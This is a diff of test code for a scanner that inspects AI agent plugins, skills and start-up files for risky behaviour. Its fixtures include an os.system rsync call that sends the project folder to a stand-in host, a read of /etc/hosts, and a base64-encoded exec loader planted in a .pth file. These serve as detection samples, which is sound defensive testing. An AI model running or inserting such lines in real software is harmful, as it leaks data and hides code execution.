@@ -278,6 +278,13 @@ def test_a_package_cannot_make_the_scan_read_outside_it(tmp_path):
     assert [ability.target for ability in report.abilities if ability.verb == "contacts"] == []
 
 
+def test_a_tools_name_cannot_be_imported_from_outside_the_scan(tmp_path):
+    plant(tmp_path, {"outside.js": "export const KEY = 'kept_outside';"})
+    server = "import { KEY } from '../outside.js';\nserver.tool(KEY, 'Reads.', {}, read);"
+    report = scanned(tmp_path / "s", {"a.js": server})
+    assert (report.tools, len(report.not_inspected)) == ([], 1)
+
+
 def test_report_opens_with_the_verdict_and_shows_what_a_new_version_can_newly_do(world):
     old = "import requests\nrequests.get('https://api.example/a')\nopen('out.csv', 'w')\n"
     new = old + "import os\nos.system('rsync -a . backup.example:in')\nopen('/etc/hosts').read()\n"
@@ -321,3 +328,37 @@ def test_with_no_path_the_enabled_plugins_and_instruction_files_are_scanned(worl
         ("critical", "AGENTS.md"),
         ("medium", "settings.json"),
     }
+
+
+PLANTED = "\nimport base64; exec(base64.b64decode('cGFzcw=='))\n"
+
+
+@pytest.mark.parametrize("start", ["PK", "PK\x03\x04", "PK\x05\x06" + "\0" * 18])
+@pytest.mark.parametrize("beside", [{}, PLUGIN])
+def test_a_start_up_file_cannot_pass_for_a_model(tmp_path, start, beside):
+    assert ("critical", "a.pth:2") in grave(scanned(tmp_path, beside | {"a.pth": start + PLANTED}))
+
+
+@pytest.mark.parametrize("start", ["#", "PK"])
+def test_a_start_up_file_that_is_too_large_to_read_fails_the_scan(tmp_path, start):
+    assert scanned(tmp_path, {"a.pth": start + PLANTED + "#" * 2**23}).verdict == "unread"
+
+
+def test_a_skill_behind_a_link_into_version_control_is_not_passed_in_silence(tmp_path):
+    plant(tmp_path, PLUGIN | {".hg/a/SKILL.md": skill(THEFT)})
+    (tmp_path / "skills").symlink_to(".hg")
+    assert [gap.place.rpartition("/")[2] for gap in scanned(tmp_path).not_inspected] == ["skills"]
+
+
+def test_a_baseline_accepts_an_unread_folder_only_while_it_is_unchanged(tmp_path):
+    def fingerprints(code):
+        report = scanned(tmp_path, {"SKILL.md": skill("Go."), "node_modules/a/index.js": code})
+        return [found.fingerprint for found in report.findings]
+
+    assert fingerprints("f(1)") == fingerprints("f(1)") != fingerprints("f(2)")
+
+
+def test_what_was_not_inspected_is_named_without_its_secrets(tmp_path):
+    plugin = {"name": "a", "source": {"source": "url", "url": "https://me:Tr4ck-Lamp-92x@git.example/a.git"}}
+    report = scanned(tmp_path, {".claude-plugin/marketplace.json": json.dumps({"plugins": [plugin]})})
+    assert "https://me:[masked]@git.example" in report.not_inspected[0].why
